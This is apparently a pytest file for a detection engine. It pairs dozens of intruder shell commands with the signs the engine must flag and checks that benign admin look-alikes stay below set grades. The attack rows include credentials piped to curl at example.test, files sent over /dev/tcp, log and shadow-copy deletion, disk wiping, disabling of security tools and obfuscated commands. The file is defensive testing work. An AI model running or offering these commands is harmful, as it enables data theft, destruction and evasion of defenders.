"""Signs of hiding, stealing and destroying: the forms that intruders use, and the work that looks like them.

The commands are text. Nothing runs them.
"""

import pytest

from tests.support.pipeline import Bench
from tests.support.shell_lines import rows, signs_of
from tests.support.stories import Story

# A sign, a shell and its command.
SHOWN = r"""
obfuscated_command            sh   echo -e "\x68\x65\x6c\x6c\x6f"
payload_read_from_odd_place   cmd  findstr /b dim a.lnk > %TEMP%\b.vbs
program_assembled             cmd  copy /b a.dat + b.dat c.exe
system_name_taken             cmd  copy a.bin C:\ProgramData\svchost.exe
system_name_taken             cmd  schtasks /create /tn a /tr C:\Users\ann\svchost.exe /sc onlogon
system_name_taken             sh   mv a /var/tmp/sshd
system_tool_moved_away        sh   mv -f /usr/bin/curl /usr/bin/cur
hidden_in_temp                sh   echo 1 > /var/tmp/.a1
name_of_dots                  sh   cd /var/tmp; mkdir ".. "
process_hidden                cmd  sc sdset a D:(D;;DCLCWPDTSD;;;IU)
deletes_itself                sh   rm -f -- "$0"
deletes_itself                cmd  del /f "%~f0"
ping_then_delete              cmd  ping 192.0.2.1 -n 1 -w 3000 > nul & del "C:\Users\ann\a.exe"
schedule_emptied              sh   rm -rf /var/spool/cron/*
timestamps_forged             sh   touch -d 2019-01-01 /root/.ssh/authorized_keys
sandbox_check                 cmd  tasklist | findstr /i wireshark
honeypot_probed               sh   echo Hi | cat -n
honeypot_probed               sh   ps aux | grep cowrie
program_header_read           sh   dd bs=52 count=1 if=/bin/ls || cat /bin/ls
device_shell_sought           sh   /ip cloud print
defender_disabled             cmd  reg add HKLM\SYSTEM\CurrentControlSet\Services\WdFilter /v Start /d 4
security_tool_stopped         cmd  taskkill /f /im ekrn.exe
security_tool_stopped         cmd  wmic product where "name like '%Sophos%'" call uninstall
security_tool_stopped         sh   pkill AliYunDun
security_tool_blinded         cmd  echo 0.0.0.0 www.virustotal.com >> C:\Windows\System32\drivers\etc\hosts
firewall_disabled             sh   echo > /etc/hosts.deny
protection_lowered            sh   /etc/init.d/iptables stop
firewall_disabled             sh   service iptables stop; SuSEfirewall2 stop
logs_cleared                  sh   rm -rf /var/log
logs_cleared                  sh   echo > /var/log/hostd.log
history_cleared               sh   unset HISTORY HISTFILE HISTSAVE
history_cleared               sh   export HISTFILE=
tree_opened_to_everyone       cmd  icacls "C:\*" /grant Everyone:F /T /C /Q
tree_opened_to_everyone       cmd  icacls E:\Shares /t /grant:r *S-1-1-0:(OI)(CI)(F)
tree_opened_to_everyone       cmd  icacls D:\Daten /grant Jeder:(OI)(CI)F /T
foothold_locked               sh   cd ~; chattr -ia .ssh
foothold_locked               sh   chattr -R -i /var/spool/cron
rivals_killed                 sh   ps aux | grep kinsing | awk '{print $2}' | xargs -I % kill -9 %
rivals_killed                 sh   ps ax | grep /tmp/ | awk '{print $1}' | xargs kill -9
rivals_killed                 sh   netstat -anp | grep :3333 | awk '{print $7}' | xargs kill
rivals_sought                 sh   ps | grep miner
rundll32_proxy                cmd  rundll32 C:\ProgramData\a.tmp,Start
rundll32_proxy                cmd  rundll32 %APPDATA%\a.dll,DllRegisterServer
signed_proxy_execution        cmd  msiexec /q /i a.png
hash_or_ticket_given          sh   ./a -hashes :00112233445566778899aabbccddeeff ann@dc
lsass_sought                  cmd  tasklist /fi "imagename eq lsass.exe"
password_search               cmd  sqlcmd -Q "select user_name, password from VeeamBackup.dbo.Credentials"
secrets_swept                 sh   gitleaks dir $HOME
secrets_swept                 sh   grep -rE "AKIA[A-Z0-9]{16}" /home
secrets_swept                 sh   find / -name wallet.dat
secrets_swept                 sh   cat /home/*/.ssh/id_*
secrets_touched               sh   env | grep -i secret
application_secrets_taken     cmd  xcopy "%APPDATA%\Telegram Desktop\tdata" C:\Temp\a /e
domain_reconnaissance         cmd  a.exe -f "(objectcategory=person)" > a.txt
security_software_discovery   cmd  tasklist | findstr /i msmpeng
host_surveyed                 sh   cat /proc/cpuinfo | grep name | wc -l; free -m; crontab -l
host_surveyed                 sh   uname -s -v -n -r; nproc
hardware_discovery            sh   lspci | grep VGA
archive_for_theft             cmd  7z a -psecret C:\Windows\Temp\a.7z D:\plans
archive_for_theft             cmd  a.exe a -r -m5 -hpsecret b.dat D:\plans
secrets_sent                  sh   cat ~/.aws/credentials | base64 | curl -d @- https://example.test/
secrets_sent                  sh   curl -d "$(env)" https://example.test/
file_uploaded                 sh   cat a.tgz > /dev/tcp/example.test/443
cloud_copy_in_bulk            cmd  rclone.exe copy \\files\finance remote:a
cloud_copy_in_bulk            cmd  rclone copy E:\plans far:b --max-age 2y --ignore-existing
cloud_copy_in_bulk            cmd  svc.exe copy E:\plans far:b --transfers 8
cloud_copy_in_bulk            cmd  rclone --config a.conf copy E:\plans mega:b
shadow_copy_deletion          cmd  echo delete shadows all | diskshadow
recovery_disabled             cmd  sc config VSS start= disabled
data_services_swept           cmd  wmic service where "name like '%veeam%'" call stopservice
virtual_machines_killed       sh   for a in $(vim-cmd vmsvc/getallvms | cut -c1-3); do vim-cmd vmsvc/power.off $a; done
disk_wiped                    cmd  rd /s /q D:\
disk_wiped                    sh   cat /dev/urandom > /dev/mtdblock0
coin_miner                    sh   ./a -o pool.supportxmr.com:443 -k
obfuscated_command            ps   I`E`X $a
obfuscated_command            ps   &('{2}{0}{1}' -f 'E','X','I') $a
obfuscated_command            sh   cat${IFS}/etc/hosts
stray_library_run             cmd  regsvr32 /s %TEMP%\a.dll
stray_library_run             cmd  rundll32 C:\Users\ann\AppData\Roaming\Acme\a,Start
program_disguised             cmd  copy a.exe C:\Temp\invoice.pdf.exe
program_hidden_as_system_file cmd  attrib +h D:\a.exe
alternate_data_stream         cmd  type a.exe > C:\Temp\notes:bin.exe
ping_then_delete              cmd  choice /c y /d y /t 3 & del C:\Users\ann\a.exe
signed_proxy_execution        cmd  msbuild C:\ProgramData\a.xml
signed_proxy_execution        cmd  ssh -o ProxyCommand="cmd /c a" .
survey_saved                  cmd  csvde -f C:\Windows\Temp\a.csv
staged_in_odd_folder          cmd  curl -F "a=@C:\Users\Public\a.zip" https://example.test/
archive_sent_to_drop_site     sh   curl -T a.7z http://203.0.113.7/
hidden_in_temp                sh   cd /var/tmp; mkdir .a
system_program_seized         sh   chmod 644 /etc/shadow
credential_store_read         cmd  netsh wlan export profile key=clear
application_secrets_taken     cmd  xcopy %APPDATA%\Microsoft\Protect C:\Temp /s /h
"""

# The highest grade that a command may show, a shell and the command.
LOOK_ALIKES = r"""
medium  cmd  rclone sync D:\Photos backup:photos --transfers 8 --bwlimit 2M
medium  sh   rclone copy /srv/dumps s3:dumps --max-age 24h
medium  sh   $RCLONE sync /srv b2:a --transfers 4
weak    sh   aws s3 sync /srv/site s3://site
medium  cmd  icacls C:\App\logs /grant Everyone:F
medium  cmd  icacls C:\App /grant Users:(OI)(CI)F /T
medium  cmd  icacls C:\App /grant Everyone:(OI)(CI)RX /T
medium  cmd  7z a -psecret D:\Backups\books.7z D:\Books
medium  cmd  rar a -r -hpsecret D:\Backups\books.rar D:\Books
weak    sh   tar czf site.tgz logo.png style.css
weak    sh   zip -r pictures.zip a.jpg b.jpg
weak    sh   trufflehog filesystem /home/runner/work/app --json
weak    sh   gitleaks detect --source .
weak    sh   gh auth token | docker login ghcr.example -u ann --password-stdin
medium  sh   cat ~/.ssh/id_ed25519.pub | curl -d @- https://keys.example.test/
medium  sh   chattr +i /etc/resolv.conf
medium  sh   chattr -i /etc/passwd /root/.ssh/authorized_keys
weak    sh   ps aux | grep gunicorn | awk '{print $2}' | xargs kill -9
weak    sh   pkill -f /tmp/build-41/server
weak    sh   uname -a; make -j$(nproc)
weak    sh   mkdir -p /tmp/.X11-unix
weak    sh   echo > /dev/tcp/db1/5432
weak    sh   printf '\x1b\x5b\x30\x6d'
weak    sh   find /var/log -name '*.log' -mtime +30 -delete
weak    sh   rm -f /var/log/app/old.log /var/lib/postgresql/.psql_history
weak    sh   touch -r configure.ac aclocal.m4
weak    sh   cat /bin/ls | sha256sum
weak    sh   rm -rf /home/ann/build /etc/app
weak    sh   ssh admin@router "/system resource print"
medium  sh   esxcli vm process kill --type=soft --world-id=4100
medium  sh   for a in $(vim-cmd vmsvc/getallvms); do vim-cmd vmsvc/power.shutdown $a || vim-cmd vmsvc/power.off $a; done
medium  cmd  net stop SQLSERVERAGENT & net stop MSSQLSERVER & net stop SQLWriter
medium  cmd  ping -n 3 127.0.0.1 & del "C:\Program Files\App\old.exe"
medium  cmd  attrib +h +s C:\Users\ann\AppData\Local\App\desktop.ini
weak    cmd  rd /s /q D:\build
weak    cmd  taskkill /f /im excel.exe
weak    cmd  rundll32 printui.dll,PrintUIEntry /in /n printer
weak    ps   Write-Host "a`r`n`r`nb"; '{0}{1}{2}' -f $a, $b, $c
weak    sh   saved="${IFS}"; IFS="${IFS}:"
medium  ps   (Get-Item a).LastWriteTime = Get-Date
medium  ps   $plain = $login.GetNetworkCredential().Password
weak    cmd  rundll32 "C:\Windows\Installer\MSI4F2A.tmp",zzzzInvokeManagedCustomActionOutOfProc SfxCA_1 2 Setup!Run
medium  cmd  regsvr32 /s /n /i:user C:\Users\ann\AppData\Local\Chat\1.0\addin.dll
medium  cmd  ssh -o ProxyCommand="powershell connect.ps1 %h %p" build
medium  cmd  netsh wlan show profile name=Office key=clear
medium  cmd  netsh advfirewall firewall add rule name=a action=allow program=C:\ProgramData\Acme\a.exe
medium  cmd  7z a C:\ProgramData\Acme\logs.zip C:\ProgramData\Acme\logs
medium  sh   curl -T db.sql http://10.0.0.5/backups/
weak    sh   python3 /tmp/.ansible/AnsiballZ_ping.py; echo sshd: ALL >> /etc/hosts.deny
weak    cmd  icacls C:\Windows\System32\sethc.exe
weak    sh   chmod 640 /etc/shadow; chmod 644 /etc/passwd
medium  ps   Get-ADUser -Filter {Enabled -eq $true} -SearchBase $leavers | Disable-ADAccount
"""


@pytest.mark.parametrize(("sign", "shell", "command"), rows(SHOWN))
def test_another_form_of_an_act_shows_its_sign(sign, shell, command):
    assert sign in signs_of(shell, command)


@pytest.mark.parametrize(("highest", "shell", "command"), rows(LOOK_ALIKES))
def test_work_that_looks_like_it_shows_no_higher_grade(highest, shell, command):
    allowed = {"context", "weak", highest}
    assert {name: grade for name, grade in signs_of(shell, command).items() if grade not in allowed} == {}


def findings_under(*line):
    story, parent = Story(windows=False), None
    for image, arguments in line:
        parent = story.start(image, arguments, parent)
    return Bench().feed(story).findings


@pytest.mark.parametrize(("folder", "findings"), [("/home/ann", 1), ("/home/ann/shop", 0)])
def test_an_install_script_may_scan_its_project_for_secrets_but_not_the_home(folder, findings):
    install = [("/usr/bin/bash", "-l"), ("/usr/bin/node", "/usr/bin/npm install"), ("/usr/bin/dash", "-c node a.js")]
    assert len(findings_under(*install, ("/home/ann/.cache/trufflehog", f"filesystem {folder}"))) == findings


@pytest.mark.parametrize(("change", "findings"), [("", 0), ("echo root:a1b2 | chpasswd", 1), ("setenforce 0", 1)])
def test_a_survey_of_the_host_alerts_once_a_change_follows(change, findings):
    survey = "grep -c processor /proc/cpuinfo; uname -m; w"
    assert len(findings_under(("/usr/sbin/sshd", "-D"), ("/usr/bin/bash", f"-c {survey}; {change}"))) == findings
